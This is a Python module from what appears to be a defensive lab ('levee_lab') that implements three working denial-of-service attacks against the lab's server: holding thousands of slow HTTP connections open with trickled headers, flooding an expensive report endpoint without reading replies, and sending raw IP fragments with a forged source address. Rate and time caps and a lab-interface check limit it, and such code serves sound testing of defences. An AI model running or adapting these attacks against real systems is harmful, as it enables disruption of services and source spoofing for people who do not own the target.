"""The low-volume attacks. Each runs on the lab's attacker host, and aims only at its server."""

import socket
import struct
import sys
import time
from collections.abc import Iterator
from contextlib import suppress

from levee_lab import linux, plan, website

MAX_SECONDS = 60
MAX_RATE = 20_000
FORGED_SOURCE = plan.FORGED_IPV4[1]
REPORT_MS = 1000

_MOST_CONNECTIONS = 4000
_ROUNDS_A_SECOND = 100
_OPENED_IN_A_ROUND = 50


def _paced(rate: int, seconds: float) -> Iterator[int]:
    start, sent = time.monotonic(), 0
    while (passed := time.monotonic() - start) < seconds:
        while sent <= passed * rate:
            yield sent
            sent += 1
        time.sleep(1 / _ROUNDS_A_SECOND)


def _connect() -> socket.socket:
    line = socket.socket()
    line.setblocking(False)
    line.bind((plan.ATTACKER.ipv4, 0))
    line.connect_ex((plan.SERVER.ipv4, website.PORT))
    return line


def _send(line: socket.socket, data: bytes) -> bool:
    """False while the connection is still opening."""
    try:
        return line.send(data) > 0
    except BlockingIOError:
        return False


def slow_connections(count: int, seconds: float) -> None:
    """Keeps `count` requests going with a header a second, and replaces those that end."""
    lines: dict[socket.socket, float] = {}  # with when each last spoke
    for _ in _paced(_ROUNDS_A_SECOND, seconds):
        now = time.monotonic()
        missing = min(count, _MOST_CONNECTIONS) - len(lines)
        lines |= {_connect(): 0 for _ in range(min(missing, _OPENED_IN_A_ROUND))}
        for line, spoke in [each for each in lines.items() if now - each[1] >= 1]:
            try:
                if _send(line, b"X-Wait: 1\r\n" if spoke else b"GET / HTTP/1.1\r\n"):
                    lines[line] = now
            except OSError:
                line.close()
                del lines[line]


def costly_requests(rate: int, seconds: float) -> None:
    """Asks for `rate` reports a second, and reads none."""
    request = b"GET /report?ms=%d HTTP/1.0\r\n\r\n" % REPORT_MS
    asked: dict[socket.socket, bool] = {}
    for turn in _paced(_ROUNDS_A_SECOND, seconds):
        while len(asked) <= min(turn * rate / _ROUNDS_A_SECOND, _MOST_CONNECTIONS):
            asked[_connect()] = False
        for line in [line for line, has_asked in asked.items() if not has_asked]:
            with suppress(OSError):
                asked[line] = _send(line, request)


def fragments(rate: int, seconds: float) -> None:
    """Sends eight bytes from the middle of one datagram after another."""
    addresses = FORGED_SOURCE.packed + socket.inet_aton(plan.SERVER.ipv4)
    with socket.socket(socket.AF_INET, socket.SOCK_RAW, socket.IPPROTO_RAW) as raw:
        raw.bind((plan.ATTACKER.ipv4, 0))
        for turn in _paced(rate, seconds):
            datagram, more_and_offset = 1 + turn % 0xFFFF, 0x2000 | 1
            header = struct.pack(
                "!B3xHHBB2x", 0x45, datagram, more_and_offset, 64, socket.IPPROTO_UDP
            )
            raw.sendto(header + addresses + bytes(8), (plan.SERVER.ipv4, 0))


ATTACKS = {each.__name__: each for each in (slow_connections, costly_requests, fragments)}

if __name__ == "__main__":
    socket.if_nametoindex(plan.ATTACKER_INTERFACE)  # It fails anywhere but in the lab.
    linux.raise_file_limit()
    print("ready", flush=True)
    ATTACKS[sys.argv[1]](min(int(sys.argv[2]), MAX_RATE), min(float(input()), MAX_SECONDS))
